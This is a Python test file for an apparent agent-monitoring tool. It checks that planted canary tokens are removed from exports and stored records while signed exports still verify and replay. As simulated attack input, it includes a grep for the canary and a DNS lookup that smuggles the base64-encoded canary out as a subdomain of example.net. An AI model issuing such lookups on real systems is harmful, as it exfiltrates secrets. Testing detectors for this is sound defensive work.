"""No canary leaves in an export, whether or not it was stored."""

import base64
import json

from haltline.detect.facts.canaries import carries_canary
from tests.record.chains import Chain
from tests.support.waiting import eventually

CANARY = "hl-canary-7f3a9c1e5b"
ENCODED = base64.b64encode(CANARY.encode()).decode()


def verify(system, export, tmp_path):
    (tmp_path / "export.jsonl").write_text(export)
    (tmp_path / "key.pem").write_text(system.http.get("/v1/key").text)
    return system.cli("verify", tmp_path / "export.jsonl", "--key", tmp_path / "key.pem")


def test_a_leak_is_shown_nowhere_and_its_export_replays_to_the_same_kill(common_system, tmp_path):
    agent = common_system.register(canaries=[CANARY], labels={"planted": CANARY})
    agent.send(
        {"type": "command", "command": f"grep -r {CANARY} ."}, {"type": "dns", "query": f"{ENCODED}.example.net"}
    )
    agent.records("incident", 1)
    export = common_system.http.get(f"/v1/sessions/{agent.id}/export").text
    rows = common_system.http.post("/v1/query", json={"sql": f"SELECT * FROM events WHERE session_id = '{agent.id}'"})
    shown = [agent.records(), agent.findings(), agent.incidents(), common_system.get(f"/v1/sessions/{agent.id}")]
    assert not carries_canary([export, json.dumps([*shown, rows.json()["rows"]])], [CANARY])
    assert '"concealed"' not in export and verify(common_system, export, tmp_path).returncode == 0
    replayed = json.loads(common_system.cli("replay", tmp_path / "export.jsonl", "--output", "json").stdout)
    assert {each["id"] for each in replayed["findings"]} == {each["id"] for each in agent.findings()} != set()


def test_a_canary_that_an_earlier_release_stored_stays_in_the_store(common_system, tmp_path):
    chain = Chain(canaries=[CANARY]).commands("ls", f"echo {ENCODED}", "pwd")
    chain.register(common_system)
    chain.deliver(common_system)
    path = f"/v1/sessions/{chain.id}"
    eventually(lambda: len(common_system.http.get(f"{path}/events").json().get("items", ())) == 4, "its records")
    export = common_system.http.get(f"{path}/export").text
    assert not carries_canary([export, common_system.http.get(f"{path}/events").text], [CANARY])
    checked = verify(common_system, export, tmp_path)
    assert checked.returncode == 0 and "2 of them had a canary taken out" in checked.stdout
    assert verify(common_system, export.replace("echo ", "true "), tmp_path).returncode == 1
